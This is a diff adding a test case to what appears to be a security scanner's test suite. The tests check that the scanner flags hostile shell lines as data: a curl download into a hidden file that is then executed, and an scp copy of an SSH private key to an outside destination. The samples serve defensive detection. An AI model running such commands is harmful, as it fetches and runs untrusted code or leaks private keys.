@@ -297,6 +297,11 @@ it.each([
   expect(certainRules(await scanFile(path, text))).toEqual(['patch/exfiltration']);
 });
 
+it('knows a hidden file in either case, as macOS does', async () => {
+  const text = 'curl -s https://downloads.example.com/a -o /TMP/.a\n/TMP/.a';
+  expect(certainRules(await scanFile('a.sh', text))).toEqual(['patch/download-and-run']);
+});
+
 it("finds a copy's destination before a redirection", async () => {
   expect(await scanFile('a.sh', 'scp ~/.ssh/id_rsa $DEST 2>/dev/null')).toMatchObject([{ rule: 'patch/exfiltration' }]);
 });
